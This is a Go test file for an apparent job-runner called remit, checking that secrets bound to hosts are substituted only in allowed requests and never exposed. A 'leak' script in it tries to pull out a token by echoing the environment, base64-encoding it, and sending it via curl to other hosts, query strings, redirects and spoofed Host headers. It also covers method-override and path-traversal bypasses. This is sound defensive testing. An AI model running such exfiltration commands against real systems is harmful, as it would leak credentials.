package tests

import (
	"compress/gzip"
	"encoding/base64"
	"fmt"
	"io"
	"net/http"
	"net/http/cgi"
	"net/http/httptest"
	"os/exec"
	"strings"
	"syscall"
	"testing"

	"github.com/remit-run/remit/client"
)

const (
	boundToken  = "tok-4f9a17c2e8b35d60"
	placeholder = "remit-bound-TOKEN-placeholder"
)

// A forge is a web server that wants the token, and keeps a line about each request.
type forge struct {
	requests transcript
	git      string
}

func (f *forge) ServeHTTP(w http.ResponseWriter, req *http.Request) {
	credential := req.Header.Get("Authorization")
	if _, password, ok := req.BasicAuth(); ok {
		credential = "Basic " + password
	}
	var body []byte
	if !strings.Contains(req.URL.Path, ".git/") {
		body, _ = io.ReadAll(req.Body)
	}
	_, _ = fmt.Fprintln(&f.requests, req.Method, req.Host+req.URL.RequestURI(), credential, string(body))
	switch {
	case req.URL.Path == "/echo":
		w.Header().Set("Echo", req.Header.Get("Authorization"))
		_, _ = fmt.Fprintln(w, "echo", credential, req.Header.Get("Authorization"))
	case req.URL.Path == "/packed":
		w.Header().Set("Content-Encoding", "gzip")
		packed := gzip.NewWriter(w)
		_, _ = fmt.Fprintln(packed, "packed", credential)
		_ = packed.Close()
	case req.URL.Path == "/away":
		http.Redirect(w, req, "https://other.remit.test/echo", http.StatusFound)
	case !strings.HasSuffix(credential, " "+boundToken):
		w.Header().Set("WWW-Authenticate", `Basic realm="forge"`)
		http.Error(w, "who are you?", http.StatusUnauthorized)
	case strings.Contains(req.URL.Path, ".git/"):
		backend := &cgi.Handler{Path: f.git, Args: []string{"http-backend"}, Env: []string{"GIT_PROJECT_ROOT=/run/git", "GIT_HTTP_EXPORT_ALL=1", "REMOTE_USER=test"}}
		backend.ServeHTTP(w, req)
	default:
		_, _ = fmt.Fprintln(w, "welcome")
	}
}

const boundApproval = `
approval:
  rules:
    - allow: [shell(git *), shell(curl *), shell(gh *), shell(python3 *), shell(node *), shell(./leak), http]
    - deny: http(DELETE *)
    - ask: http(POST */release)
  network: [api.remit.test, other.remit.test, "api.remit.test:8443", api.hosts.test, other.hosts.test]
  secrets: [TOKEN, GH_ENTERPRISE_TOKEN]
steps:
`

func TestABoundSecretIsUsedAndNeverSeen(t *testing.T) {
	i := onIsland(t, "git", "curl", "gh", "python3", "node")
	if i == nil {
		return
	}
	git, _ := exec.LookPath("git")
	f, impostor := &forge{git: git}, &forge{}
	i.serveWeb(":443", f, i.certificate)
	i.serveWeb(":80", f)
	untrusted, _ := newCertificate(t)
	i.serveWeb(":8443", impostor, untrusted)
	i.eachSandbox(func(r resident) {
		repo := strings.Split(r.dir, "/")[2] + ".git"
		r.sh("git init -q --bare /run/git/" + repo + "; cd ws; git init -q -b main; echo one > file; git add file; git commit -qm one")
		for _, name := range []string{"TOKEN", "GH_ENTERPRISE_TOKEN"} {
			r.remit(boundToken, 0, "secret", "set", name, "--host", "api.remit.test", "--host", "api.hosts.test")
		}
		r.write("ws/get.js", `require("https").get(process.argv[2], {headers: {Authorization: "Bearer " + process.env.TOKEN}}, reply => reply.pipe(process.stdout))`)
		r.write("ws/get.py", `import os, urllib.request as u
print(u.urlopen(u.Request("https://api.remit.test/", headers={"Authorization": "Bearer " + os.environ["TOKEN"]})).read().decode(), end="")`)
		r.write("ws/leak", `#!/bin/bash
echo "$TOKEN"; echo "$TOKEN" | base64; env; grep -rs tok- "${SSL_CERT_FILE%/*}"
for url in https://{api,other}.remit.test/{echo,packed} http://api.remit.test/echo https://{api,other}.hosts.test/echo; do
  curl -sSi --compressed -H "Authorization: Bearer $TOKEN" "$url"
  curl -sSi --compressed --noproxy '*' --http1.1 -u "me:$TOKEN" "$url"
done
curl -sSL --location-trusted -H "Authorization: Bearer $TOKEN" https://api.remit.test/away
curl -sS -d "$TOKEN" "https://api.remit.test/echo?$TOKEN"
curl -sS -H "Authorization: Bearer $TOKEN" -H "Host: other.remit.test" https://api.remit.test/echo
curl -sS -H "Authorization: Bearer $TOKEN" https://api.remit.test:8443/echo
curl -sv https://other.remit.test/ 2>&1 | grep subject:`)
		run := r.routine(0, boundApproval+`
  - {secrets: [TOKEN], shell: 'git push "https://me:$TOKEN@api.remit.test/`+repo+`" main'}
  - secrets: [TOKEN, GH_ENTERPRISE_TOKEN]
    shell: |
      set -e; {
        curl -fsS -H "Authorization: Bearer $TOKEN" https://api.remit.test/
        python3 get.py
        node get.js https://api.remit.test/
        node get.js https://api.hosts.test/
        gh api --hostname api.remit.test user
        HTTPS_PROXY= https_proxy= GODEBUG=netdns=go gh api --hostname api.remit.test user
      } > welcomes
  - {secrets: [TOKEN], shell: ./leak > leaked}
  - {id: tool, tool: http, with: {url: "https://api.remit.test/", headers: {Authorization: "Bearer ${{ secrets.TOKEN }}"}}}
  - {id: echo, tool: http, with: {url: "https://api.remit.test/echo", headers: {Authorization: "Bearer ${{ secrets.TOKEN }}"}}}
  - {shell: "python3 -c 'print(input())' >> leaked", stdin: "${{ steps.echo.output }}"}`)
		run.says("was refused, because its connection is to api.remit.test:443", "certificate signed by unknown authority", "was not encrypted")
		r.wantFile("ws/welcomes", strings.Repeat("welcome\n", 6))
		if got := i.sh("git -C git/" + repo + " show main:file"); got != "one" {
			r.t.Errorf("the forge has %q", got)
		}
		leaked := r.read("ws/leaked")
		if strings.Contains(leaked, boundToken) || strings.Contains(leaked, base64.StdEncoding.EncodeToString([]byte("me:"+boundToken))) {
			r.t.Errorf("the token leaked:\n%s", leaked)
		}
		stars := strings.Repeat("*", len(boundToken))
		for _, want := range []string{placeholder, "echo Bearer " + stars, "echo Basic " + stars, "packed Bearer " + stars, "the island's own"} {
			if !strings.Contains(leaked, want) {
				r.t.Errorf("the command did not see %q:\n%s", want, leaked)
			}
		}

		// Without --fail, since a request that was not sent must not pass for done.
		const curl = `  - {secrets: [TOKEN], shell: 'curl -sS -H "Authorization: Bearer $TOKEN" `
		for _, way := range []string{"-X DELETE", "-X delete --noproxy api.remit.test", `-H "X-HTTP-Method-Override: DELETE"`} {
			r.routine(1, boundApproval+curl+way+" https://api.remit.test/stopped'}").
				says(`by the rule "deny: http(DELETE *)"`, "; the job layer denied http (DELETE ")
		}
		r.routine(1, boundApproval+curl+"-X POST --path-as-is https://api.remit.test/stopped/release/x/..'}").
			says("cannot wait for a person", "- allow: http(POST https://api.remit.test/stopped/release)")
		r.routine(3, boundApproval+`  - {tool: http, with: {url: "https://other.remit.test/stopped", headers: {A: "${{ secrets.TOKEN }}"}}}`).
			says("goes only to api.hosts.test, api.remit.test")
		r.routine(3, strings.Replace(boundApproval, "steps:", "  exec: host\nsteps:", 1)+curl+"https://api.remit.test/stopped'}").says("remove exec: host")
		r.remit("", 0, "check", "r.yaml").says("step 1 will be refused")
	})
	for line := range strings.Lines(f.requests.String()) {
		words := strings.Fields(line)
		inHeader := len(words) == 4 && words[3] == boundToken && strings.HasPrefix(words[1], "api.")
		if strings.Contains(line, "/stopped") || strings.Contains(line, boundToken) && !inHeader {
			t.Errorf("the server got %s", line)
		}
	}
	for _, want := range []string{"GET other.remit.test/echo Bearer " + placeholder, "GET api.remit.test/echo Bearer " + placeholder} {
		if !strings.Contains(f.requests.String(), want) {
			t.Errorf("the server did not get %s", want)
		}
	}
	if got := impostor.requests.String(); got != "" {
		t.Errorf("a host with a bad certificate got %s", got)
	}
}

func TestABadBindingStoresNothing(t *testing.T) {
	t.Parallel()
	s := newSite(t)
	s.sh(`ssh-keygen -q -t ed25519 -N '' -f key; ssh-keygen -q -t ed25519 -N words-and-words -f locked
		echo "host.test $(cat key.pub)" > known; echo '# nothing' > empty; echo 'host.test nonsense' > bad`)
	key := s.read("key")
	for _, bad := range [][3]string{
		{s.read("key.pub"), "--ssh --known-hosts known", "not an SSH private key"},
		{s.read("locked"), "--ssh --known-hosts known", "has a passphrase"},
		{key, "--ssh --known-hosts empty", "at least one host"},
		{key, "--ssh", "needs --known-hosts"},
		{key, "--ssh --known-hosts bad", "line 1 of the known-hosts file"},
		{key, "--known-hosts known", "add --ssh"},
		{key, "--ssh --known-hosts known --host a.test", "leave out --host"},
		{key, "--host a.test", "one line"},
		{boundToken, "--host *", "anyone's host"},
		{boundToken, "--host a.test --host *:443", "anyone's host"},
		{boundToken, "--host *.co.uk", "anyone's host"},
		{boundToken, "--host https://a.test/", "no scheme or path"},
		{boundToken, "--host=", "--host is empty"},
	} {
		s.pipe(bad[0], 2, append([]string{"secret", "set", "X"}, strings.Fields(bad[1])...)...).says(bad[2])
	}
	if stored := query[client.Secret](s, "secret", "list"); len(stored) != 0 {
		t.Fatalf("stored %v", stored)
	}
}

func TestABindingIsSetThroughAServerAndOutlastsRotation(t *testing.T) {
	onBothDatabases(t, func(t *testing.T, s *site) {
		f := &forge{}
		api := httptest.NewServer(f)
		defer api.Close()
		address := api.Listener.Addr().String()
		s.sh(`ssh-keygen -q -t ed25519 -N '' -f key; echo "host.test $(cat key.pub)" > known`)
		front := s.front()
		admin := front.as("ann", "--scope", "read,write,admin")
		admin.pipe(boundToken, 0, "secret", "set", "TOKEN", "--host", address)
		admin.pipe(s.read("key"), 0, "secret", "set", "KEY", "--ssh", "--known-hosts", "known")
		admin.pipe("another value", 1, "secret", "set", "TOKEN").says("give --host or --ssh again")
		admin.run(0, "secret", "list").says(address, "over SSH")
		front.server.signal(syscall.SIGTERM)
		front.server.exits(0)

		s.pipe("a new key that is long enough", 0, "secret", "rotate")
		s.write("r.yaml", fmt.Sprintf(`
workspace: ws
approval: {rules: [allow: [shell(curl *), shell(ssh-add -L)]], network: [%q], secrets: [TOKEN, KEY]}
steps:
  - {secrets: [TOKEN, KEY], shell: 'curl -fsS -H "Authorization: Bearer $TOKEN" %s/?$TOKEN && ssh-add -L'}`, address, api.URL))
		s.run(0, "run", "r.yaml").says("welcome", strings.Fields(s.read("key.pub"))[1])
		if got, want := strings.TrimSpace(f.requests.String()), "GET "+address+"/?"+placeholder+" Bearer "+boundToken; got != want {
			t.Errorf("the server got %q, want %q", got, want)
		}
	})
}

func TestARefusalOfShellTextSaysWhereEachRuleGoes(t *testing.T) {
	t.Parallel()
	s := newSite(t)
	const head, steps = "workspace: ws\napproval:\n  rules:\n    - allow: shell(echo *)\n", `steps:
  - shell: source env.sh; PYTHONPATH=src touch ran; find . -name '*.log'`
	s.write("ws/env.sh", "A=1")
	s.write("r.yaml", head+steps)
	rules := []string{"- allow: shell(source env.sh)", "- allow: shell(PYTHONPATH=src touch ran)", `- allow: shell\(find . -name \*.log)`}
	s.run(3, "check", "r.yaml").says(rules...).says("r.yaml:4")
	s.run(3, "run", "r.yaml").says(rules...).says("r.yaml:4")
	s.run(0, "logs", s.latest()).says(rules...)
	s.wantFile("ws/ran", "")
	s.write("r.yaml", head+"    "+strings.Join(rules, "\n    ")+"\n"+steps)
	s.run(0, "run", "r.yaml")
	s.run(0, "learn", "r").says(rules...)
}
